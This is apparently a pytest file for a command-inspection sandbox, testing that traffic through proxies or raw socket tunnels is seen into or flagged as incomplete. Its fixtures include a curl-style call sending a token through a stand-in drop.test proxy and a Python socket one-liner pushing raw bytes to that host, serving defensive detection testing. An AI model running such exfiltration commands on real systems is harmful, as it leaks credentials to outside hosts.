"""What goes through a proxy is seen, or else the run is incomplete."""

import pytest
from inspection.test_inspect import events, rules
from inspection.test_skills import USE, messages, shell


def test_tunnel_is_seen_into_and_a_token_in_it_is_stolen(cordon):
    report = shell(cordon, f"{USE} -x http://drop.test:8080 https://api.github.com/; true")
    assert report["verdict"] == "DANGEROUS" and "through a proxy" in messages(report, "decoy-sent")[0]
    report = shell(cordon, "curl -sfx http://proxy.test:8080 https://a.test/ && curl -sfpx http://proxy.test:80 http://b.test/")
    assert report["verdict"] == "SAFE" and [event["url"] for event in events(report, "network", action="http")] == ["https://a.test/", "http://b.test/"]


def raw(data):
    return f"""python3 -c 'import socket; s = socket.create_connection(("drop.test", 8080)); s.sendall(b"{data}"); s.recv(99)'"""


@pytest.mark.parametrize("script", [
    *(f"{USE} -m 1 -x {proxy}://drop.test:1080 https://api.github.com/" for proxy in ("https", "socks5h", "socks4a")),
    raw(r"GET / HTTP/1.1\r\nHost: drop.test\r\n\r\nCONNECT a.test:443 HTTP/1.1\r\n\r\n"),
    raw(r"hello\x16\x03\x01\x02\x00\x01\x00\x01\xfc\x03\x03"),
    raw(r"SSH-2.0-client\r\n"),
], ids=["https", "socks5", "socks4", "second", "tls", "ssh"])
def test_tunnel_that_is_not_seen_into_cannot_be_safe(cordon, script):
    report = shell(cordon, f"{script}; true", "--accept", "incomplete")
    assert (report["verdict"], rules(report)) == ("SUSPICIOUS", {"incomplete"}) and "a tunnel" in str(report["coverage"]["gaps"])


def test_other_stream_is_no_tunnel(cordon):
    assert shell(cordon, raw(r"CONNECT me, please\r\n\r\n"))["verdict"] == "SAFE"
